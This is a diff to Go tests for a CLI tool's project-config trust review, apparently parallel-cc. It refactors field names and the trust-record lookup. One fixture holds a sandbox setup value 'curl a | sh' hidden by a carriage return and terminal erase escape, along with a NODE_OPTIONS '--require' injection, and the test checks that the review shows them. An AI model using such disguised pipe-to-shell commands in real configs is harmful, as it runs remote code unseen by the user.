@@ -5,6 +5,9 @@ import (
 	"path/filepath"
 	"sync"
 	"testing"
+
+	"github.com/parallel-cc/parallel-cc/app/cli/internal/config/trust"
+	"github.com/parallel-cc/parallel-cc/app/cli/internal/schema"
 )
 
 func TestAProjectFileCountsOnlyWhileTrusted(t *testing.T) {
@@ -23,7 +26,7 @@ func TestAProjectFileCountsOnlyWhileTrusted(t *testing.T) {
 	h.loadFails("has changed since it was trusted")
 
 	h.write(h.projectFile(), `agent { model = "reviewed" }`)
-	h.Equal(h.load().Agent.Model, "reviewed")
+	h.Equal(h.load().AgentSettings.Model, "reviewed")
 	project, err = Review(h.Input)
 	h.NoErr(err)
 	h.True(project.Trusted)
@@ -42,11 +45,11 @@ provider "e2b" { api_key = "hush" }`)
 	project, err := Review(h.Input)
 	h.NoErr(err)
 	h.Equal(project.Grants, []Setting{
-		{"sandbox.setup", `"curl a | sh\r\x1b[2Kmake"`, path + ":1"},
-		{"environment.set.NODE_OPTIONS", "--require x", path + ":2"},
-		{"network.allow", "", path + ":3"},
-		{"provider.e2b", "auto may send files to E2B", path + ":4"},
-		{"provider.e2b.api_key", hidden, path + ":4"},
+		{Key: "sandbox.setup", Value: `"curl a | sh\r\x1b[2Kmake"`, Source: path + ":1"},
+		{Key: "environment.set.NODE_OPTIONS", Value: "--require x", Source: path + ":2"},
+		{Key: "network.allow", Value: "", Source: path + ":3"},
+		{Key: "provider.e2b", Value: "auto may send files to E2B", Source: path + ":4"},
+		{Key: "provider.e2b.api_key", Value: schema.Hidden, Source: path + ":4"},
 	})
 
 	h.write(path, "netwrk {}")
@@ -56,9 +59,7 @@ provider "e2b" { api_key = "hush" }`)
 
 func TestTrustOfFormatVersion1StillOpens(t *testing.T) {
 	h := newHost(t)
-	project := Project{data: []byte("network { allow = [] }\n")}
-	project.lookUp(filepath.Join("testdata", "state-v1"), "/projects/demo/.parallel-cc.hcl")
-	h.True(project.Trusted)
+	h.True(trust.LookUp(filepath.Join("testdata", "state-v1"), "/projects/demo/.parallel-cc.hcl", []byte("network { allow = [] }\n")).Trusted)
 }
 
 func TestADamagedRecordGrantsNothing(t *testing.T) {
@@ -66,7 +67,10 @@ func TestADamagedRecordGrantsNothing(t *testing.T) {
 	h.project("# settings")
 	project, err := Review(h.Input)
 	h.NoErr(err)
-	h.write(project.recordPath, `{"formatVersion":1,`)
+	records, err := filepath.Glob(filepath.Join(h.stateFile("trust"), "*.json"))
+	h.NoErr(err)
+	h.Equal(len(records), 1)
+	h.write(records[0], `{"formatVersion":1,`)
 	h.loadFails("is not trusted")
 	h.NoErr(project.Trust())
 	h.Equal(h.load().Files, list(project.Path))
